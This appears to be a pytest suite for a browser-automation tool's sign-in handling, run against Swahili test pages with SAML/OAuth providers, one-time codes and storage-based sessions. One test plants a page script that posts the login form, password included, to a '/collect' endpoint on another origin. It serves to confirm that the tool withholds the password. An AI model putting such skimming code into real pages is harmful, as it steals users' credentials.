"""Sign-ins of many kinds. The forms are in Swahili, which no word list has."""

import json
import re
import zipfile
from urllib.parse import parse_qsl

import pyotp
import pytest

from tests.support.generated import live_environment, node_tool, run_python
from tests.support.site import Answer, Site, html, redirect

pytestmark = pytest.mark.slow

PASSWORD = "maple-41-quay"
KEY = "JBSWY3DPEHPK3PXPJBSWY3DPEHPK3PXP"
SECRET = {"BROW_USE_SECRET_PASSWORD": PASSWORD}
NAME, WORD = "<label>Jina <input name=a></label>", "<label>Siri <input name=b type=password></label>"
HOME = "<h1>Nyumbani</h1><a href=/oda>Oda</a>"


def form(action, fields):
    return f"<form method=post action='{action}'>{fields}<button>Endelea</button></form>"


def posted(request):
    return dict(parse_qsl(request.body.decode()))


def let_in(_=None):
    return redirect("/", **{"Set-Cookie": "sid=inside0123456789"})


def guard(site, outside):
    for path, page in {"/": HOME, "/oda": "<h1>Oda</h1><input aria-label=Mwaka>"}.items():
        site[path] = lambda request, page=page: page if "sid=inside" in request.headers.get("cookie", "") else outside
    site["/ingia"] = lambda request: let_in() if posted(request) == {"a": "anna", "b": PASSWORD} else outside


@pytest.fixture
def as_anna(explore, site):
    return lambda *more, **env: explore(site.url, "--username", "anna", *more, **SECRET, **env)


@pytest.fixture
def refusal(cli, site):
    return lambda **env: cli("explore", site.url, "--username", "anna", status=1, **SECRET, **env).stderr


@pytest.fixture
def provider(site):
    """Asks for the name and the password on two pages and for consent on a third, then posts its answer back."""
    with Site() as started:
        started["/idp"] = form("/jina", NAME)
        started["/jina"] = form("/siri", WORD)
        started["/siri"] = lambda request: (
            form("/ndiyo", "") if posted(request) == {"b": PASSWORD} else form("/siri", WORD)
        )
        answer = f"<form method=post action={site.url}/rudi><input type=hidden name=SAMLResponse value=a></form>"
        started["/ndiyo"] = answer + "<script>document.forms[0].submit()</script>"
        site["/rudi"] = let_in
        yield started


def test_a_name_dialog_and_a_password_dialog_over_rpc(site, as_anna):
    guard(
        site,
        """<dialog id=one><form onsubmit="return rpc({})"><input id=a aria-label=Jina autocomplete=username>
        <button>Endelea</button></form></dialog>
        <dialog id=two><input id=b type=password aria-label=Siri>
        <button onclick="rpc({b: b.value})">Sawa</button></dialog>
        <script>one.showModal(); function rpc(more) {
          const body = JSON.stringify({id: 0, method: "common.db.login", params: [a.value, more]});
          fetch("/rpc", {method: "POST", body})
            .then(() => { one.close(); more.b ? location.reload() : two.showModal() });
          return false }</script>""",
    )
    site["/rpc"] = lambda request: let_in() if PASSWORD.encode() in request.body else Answer("{}")
    assert "Oda" in as_anna().headings


def test_the_form_beside_the_login_does_not_sign_up(site, as_anna):
    joining = form("/jiunge", NAME + "<input name=b type=password autocomplete=new-password aria-label=Mpya>")
    guard(site, joining + form("/ingia", NAME + WORD))
    assert "Oda" in as_anna().headings
    assert site.writes == [("POST", "/ingia")]


@pytest.mark.parametrize(
    ("outside", "said"),
    [
        (form("/jiunge", NAME + WORD) + form("/ingia", NAME + WORD), "did not happen"),
        ("<h1>Karibu</h1><a href=/bei>Bei</a>", "did not happen"),
        (form("/users/register", NAME + WORD), "makes an account"),
        (form("OTHER/ingia", NAME + WORD), "gets no password"),
        ("<a href=OTHER/ingia>Log in</a>", "gets no password"),
    ],
    ids=["twins", "public", "sign-up", "foreign action", "foreign link"],
)
def test_without_a_sure_login_form_nothing_is_sent_and_the_run_fails(site, refusal, outside, said):
    guard(site, outside.replace("OTHER", site.other_url))
    assert said in refusal()
    assert site.writes == []


@pytest.mark.parametrize(("host", "path"), [("url", "/ingia"), ("other_url", "/v1/login")])
def test_the_apps_script_signs_in_at_its_api_but_gives_no_collector_the_password(site, as_anna, host, path):
    with Site() as api:
        api[path] = api["/collect"] = Answer("{}", headers={"Access-Control-Allow-Origin": "*"})
        script = f"""<script>document.forms[0].onsubmit = (event) => {{
          const send = (url) => fetch(url, {{method: "POST", body: new URLSearchParams(new FormData(event.target))}});
          send("{api.other_url}/collect").catch(() => {{}});
          send("{getattr(api, host)}{path}").then((answer) => {{
            if (answer.ok) {{ document.cookie = "sid=inside0123456789"; location.reload() }} }});
          return false }}</script>"""
        guard(site, form("/", NAME + WORD) + script)
        assert "Oda" in as_anna().headings
        assert api.writes == [("POST", path)]


def test_a_refusal_with_no_form_and_no_error_status_is_a_failure(site, refusal):
    guard(site, form("/ingia", NAME + WORD))
    site["/ingia"] = "<h1>Kosa</h1><a href=/>Rudi</a>"
    assert "did not hold" in refusal()


def test_a_run_with_no_screen_is_a_failure(site, explore):
    assert explore(site.page(""), status=1).summary["terminationReason"] == "no-screen"


@pytest.mark.parametrize("query", ["SAMLRequest=a", "client_id=a&response_type=code&redirect_uri=APP/rudi"])
def test_a_provider_is_learnt_on_the_first_run(site, provider, as_anna, folder, query):
    guard(site, redirect(f"{provider.other_url}/idp?{query.replace('APP', site.url)}"))
    assert as_anna().headings == ["Nyumbani", "Oda"]
    [app] = json.loads((folder / ".brow-use/apps.json").read_text())["apps"]
    assert app["authOrigins"] == [provider.other_url]


@pytest.mark.parametrize("way", ["no protocol", "another app's", "a frame", "one of two"])
def test_no_other_origin_is_taken_for_the_provider(site, provider, refusal, way):
    idp = f"{provider.other_url}/idp"
    site["/go"] = redirect(f"{idp}?SAMLRequest=a")
    outside = {
        "no protocol": redirect(idp),
        "another app's": redirect(f"{idp}?client_id=a&response_type=code&redirect_uri={provider.url}/"),
        "a frame": f"<h1>Karibu</h1><iframe src='{idp}?SAMLRequest=a'></iframe>",
        "one of two": "<a href=/go>Sign in with Acme</a> <a href=/go?2>Sign in with Zenith</a>",
    }
    guard(site, outside[way])
    assert ("did not happen" if way == "a frame" else "authOrigins") in refusal()
    assert provider.writes == []


def replay(cli, folder, site, **env):
    steps = "steps:\n  - {action: sign_in, username: anna}\n  - {action: navigate, url: /oda}\n"
    (folder / "p.yaml").write_text(f"base_url: {site.url}\n{steps}  - {{action: wait, selector: '[aria-label=Mwaka]'}}")
    return cli("replay", "p.yaml", **SECRET, **env)


def test_a_replay_signs_in_at_the_provider(site, provider, cli, folder):
    guard(site, redirect(f"{provider.other_url}/idp?SAMLRequest=a"))
    replay(cli, folder, site)
    assert site.writes == [("POST", "/rudi")]


BOXES = "".join(f"<input name=c{n} maxlength=1 aria-label={n}>" for n in range(6))
SENT_WHEN_FULL = "<script>document.forms[0].c5.oninput = () => document.forms[0].submit()</script>"


def with_second_factor(site, page, accepts):
    guard(site, form("/ingia", NAME + WORD))
    site["/ingia"], codes = page, []

    def check(request):
        codes.append("".join(posted(request).values()))
        return let_in() if accepts(codes) else page

    site["/nambari"] = check
    return codes


@pytest.mark.parametrize(
    "page",
    [
        form("/nambari", "<input name=c autocomplete=one-time-code aria-label=Nambari>"),
        form("/nambari", "<input name=c maxlength=6 aria-label=Nambari>"),
        form("/nambari", BOXES) + SENT_WHEN_FULL,
    ],
    ids=["marked", "short", "boxes"],
)
def test_a_one_time_code_is_given_once_and_kept_secret(site, as_anna, folder, page):
    codes = with_second_factor(site, page, lambda codes: pyotp.TOTP(KEY).verify(codes[-1], valid_window=1))
    run = as_anna(BROW_USE_SECRET_TOTP=KEY)
    assert ("Oda" in run.headings, len(codes)) == (True, 1)
    with zipfile.ZipFile(run.trace) as trace:
        texts = [trace.read(name) for name in trace.namelist()]
    texts += [path.read_bytes() for path in folder.rglob("*.json*")]
    leak = re.compile(rf"{KEY}|(?<![\w.]){codes[0]}(?![\w.])".encode())
    assert [text[max(m.start() - 80, 0) : m.end()] for text in texts for m in leak.finditer(text)] == []


def test_a_used_code_is_followed_by_the_next_and_by_no_third(site, refusal):
    codes = with_second_factor(site, form("/nambari", "<input name=c autocomplete=one-time-code>"), lambda _: False)
    assert "refused the sign-in's one-time code" in refusal(
        BROW_USE_SECRET_TOTP=f"otpauth://totp/a?secret={KEY}&period=2"
    )
    assert len(set(codes)) == len(codes) == 2


@pytest.mark.parametrize(("key", "said"), [("", "Set BROW_USE_SECRET_TOTP"), ("not-base-32!", "is no key")])
def test_a_code_without_a_good_key_is_a_clear_stop(site, cli, key, said):
    codes = with_second_factor(site, form("/nambari", "<input name=c autocomplete=one-time-code>"), bool)
    done = cli("explore", site.url, "--username", "anna", status=2 if key else 1, **SECRET, BROW_USE_SECRET_TOTP=key)
    assert (said in done.stderr, codes) == (True, [])


def test_a_form_that_stands_while_a_worker_derives_the_key_is_no_refusal(site, as_anna):
    site["/key.js"] = Answer("setTimeout(() => postMessage(1), 1500)", content_type="text/javascript")
    derive = "new Worker('/key.js').onmessage = () => this.submit(); return false"
    guard(site, form("/ingia", NAME + WORD).replace("<form", f'<form onsubmit="{derive}"'))
    assert "Oda" in as_anna().headings


STORES = {
    "sessionStorage": "const get = async () => sessionStorage.a, set = async () => { sessionStorage.a = 'yes' };",
    "IndexedDB": """const done = (r) => new Promise((ok) => { r.onsuccess = () => ok(r.result) });
        const opening = indexedDB.open("app"); opening.onupgradeneeded = () => opening.result.createObjectStore("s");
        const db = done(opening), store = async () => (await db).transaction("s", "readwrite").objectStore("s");
        const get = async () => done((await store()).get("a")), set = async () => done((await store()).put(1, "a"));""",
}


@pytest.mark.parametrize("store", STORES)
def test_a_login_in_storage_holds_for_workers_saved_states_and_generated_tests(
    site, cli, explore, as_anna, folder, store
):
    site.fallback = lambda request: Answer(
        html(f"""<div id=r></div><script>{STORES[store]}
        async function draw() {{
          r.innerHTML = await get() ? `<nav><a href=/oda>Oda</a> <a href=/bei>Bei</a></nav><h1>Ya {request.path}</h1>`
            : `<h1>Karibu</h1><form onsubmit="fetch('/in').then(set).then(draw); return false">{NAME}{WORD}
               <button>Endelea</button></form>` }}
        draw()</script>""")
    )
    assert "Ya /bei" in as_anna("--workers", "3").headings
    assert len(site.hits("/in")) == 1
    env = live_environment(site.url, PASSWORD)
    cli("page-objects", "latest")
    cli("setup-project")
    assert "1 passed" in node_tool(folder, "playwright", "test", "--project", "smoke", "-g", "Bei", **env)
    cli("page-objects", "latest", "--lang", "python")
    assert "1 passed" in run_python(folder, "-m", "pytest", "output/page_py", "-k", "bei", **env)
    cli("login", "--username", "anna", "--save-state", "auth.json", **SECRET)
    site.received.clear()
    assert "Ya /bei" in explore("--storage-state", "auth.json").headings
    assert site.hits("/in") == []
